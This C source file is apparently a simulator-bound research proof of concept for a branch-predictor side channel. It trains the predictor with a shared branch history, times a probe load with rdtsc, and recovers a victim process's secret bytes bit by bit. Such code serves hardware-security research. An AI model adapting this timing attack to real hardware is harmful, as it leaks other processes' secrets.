/* The victim branches on its secret, and the attacker asks the predictor which way it went. */
#include <err.h>
#include <stdio.h>
#include <stdlib.h>
#include <unistd.h>

#include "../common/attack.h"
#include "../common/pipes.h"
#include "m5ops.h"
#include "tasks.h"

enum { BITS = 8 * SECRET_BYTES, REPEATS = 8, VOTES = 3, SAME_HISTORY = 1600 };

static const volatile uint8_t one = 1;

/*
 * Branches on `*byte & mask`, and returns the ticks until a load behind that branch has its data.
 * So many turns of a loop before the branch decide its history.
 */
unsigned branch_on(const volatile uint8_t* byte, unsigned mask, unsigned turns);
__asm__(".text; .balign 64; .type branch_on, @function\n"
        "branch_on: decl %edx\n"
        "           jnz branch_on\n"
        "           lfence\n"
        "           rdtsc\n"
        "           movl %eax, %ecx\n"
        "           lfence\n"
        "           .nops 16\n"
        "           testb %sil, (%rdi)\n"
        "           jnz 1f\n"
        "           .nops 4\n"
        "1:         movzbl (%rdi), %eax\n"
        "           lfence\n"
        "           rdtsc\n"
        "           subl %ecx, %eax\n"
        "           ret\n"
        ".size branch_on, . - branch_on");

static void teach(const volatile uint8_t* byte, unsigned mask) {
    for (int n = 0; n < REPEATS; ++n) branch_on(byte, mask, SAME_HISTORY);
}

static uint8_t secret[SECRET_BYTES]; /* only the victim's process reads it in */

static long use_bit(unsigned bit) {
    static long served;
    teach(&secret[bit / 8 % SECRET_BYTES], 1U << bit % 8);
    return ++served;
}

static void be_victim(void) {
    read_secret(secret);
    wp_watch(secret, sizeof secret);
    serve_requests(use_bit);
}

/* The load is late if the predictor says that the branch goes the other way. */
static unsigned probe(bool taken) {
    /* The BTB may have lost the branch. Under another history, this brings it back. */
    branch_on(&one, 1, 1);
    return branch_on(&one, taken, SAME_HISTORY);
}

/* A predictor would learn any pattern in the probes themselves. */
static bool coin(void) { return random() & 1; }

/* Finds the time that tells the two predictions apart, and then sends known bits. */
static bool self_test(unsigned* threshold) {
    enum { SENT = 32, NEEDED = 24 }; /* noise may spoil some */
    unsigned times[SENT], least = ~0U, means[2], carried = 0;
    bool opposed[SENT];
    for (unsigned n = 0; n < 2 * SENT; ++n) {
        const bool taught = coin(), probed = coin();
        teach(&one, taught);
        times[n % SENT] = probe(probed);
        opposed[n % SENT] = taught != probed;
    }
    unsigned sums[2] = {0}, counts[2] = {0};
    for (unsigned n = 0; n < SENT; ++n)
        if (times[n] < least) least = times[n];
    for (unsigned n = 0; n < SENT; ++n) {
        if (times[n] > 2 * least + 50) continue; /* an interrupt */
        sums[opposed[n]] += times[n];
        ++counts[opposed[n]];
    }
    for (int n = 0; n < 2; ++n) means[n] = sums[n] / (counts[n] ? counts[n] : 1);
    *threshold = (means[0] + means[1]) / 2;
    for (unsigned n = 0; n < SENT; ++n) carried += (times[n] > *threshold) == opposed[n];
    printf("channel: %s (the load takes %u ticks, or %u after a misprediction; %u of %d bits "
           "carried)\n",
           carried >= NEEDED ? "ok" : "broken", means[0], means[1], carried, SENT);
    return carried >= NEEDED;
}

int main(void) {
    require_simulator();
    pin_to(0);
    if (pipe(requests) != 0 || pipe(replies) != 0) err(1, "pipe");
    const pid_t victim = fork();
    if (victim < 0) err(1, "fork");
    if (victim == 0) be_victim();
    close(replies[1]);
    unsigned threshold = 0;
    if (!self_test(&threshold)) return 0;

    unsigned votes[BITS] = {0};
    long served = 0;
    m5_work_begin(0, 0);
    for (unsigned bit = 0; bit < BITS; ++bit)
        for (int n = 0; n < VOTES; ++n) {
            teach(&one, 0); /* a branch that is never taken may never reach the predictor */
            served = ask_victim(bit);
            const bool probed = coin();
            votes[bit] += (probe(probed) > threshold) != probed;
        }
    m5_work_end(0, 0);

    printf("victim runs: %ld of %d\nrecovered:", served, BITS * VOTES);
    for (unsigned index = 0; index < SECRET_BYTES; ++index) {
        unsigned byte = 0;
        for (unsigned bit = 0; bit < 8; ++bit) byte |= (2 * votes[8 * index + bit] > VOTES) << bit;
        printf(" %02x", byte);
    }
    printf("\n");
}
